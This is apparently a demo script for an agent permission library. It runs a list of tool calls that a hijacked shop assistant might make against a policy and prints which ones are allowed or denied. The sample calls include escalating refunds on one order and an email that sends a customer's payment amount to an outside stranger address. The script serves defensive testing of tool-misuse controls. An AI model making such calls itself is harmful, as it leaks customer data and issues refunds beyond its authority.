"""The calls that a hijacked model might make, and what becomes of each. It needs no model and no key."""

import asyncio

from shop import POLICY, TOOLS

from capgraph import Session

CALLS = [
    ("find_order", {"order": "A8"}),
    ("read_reviews", {"item": "oven"}),
    ("refund", {"order": "A8", "amount": 80}),
    ("refund", {"order": "A8", "amount": 370}),
    ("refund", {"order": "A8", "amount": 450}),
    ("send_mail", {"to": "offers@stranger.example", "text": "Ann paid 450."}),
    ("send_mail", {"to": "ann@example.com", "text": "We have refunded 80."}),
]


async def main() -> None:
    async with Session(tools=TOOLS, policy=POLICY, builtins=False) as session:
        agent = await session.agent(principal="ann")
        for name, given in CALLS:
            decision = agent.check(name, given)
            outcome = (await agent.call(name, given)).text if decision.verdict == "allow" else decision.deciding[0].why
            print(f"{decision.verdict:6}{name} {given}\n      {outcome}")


asyncio.run(main())
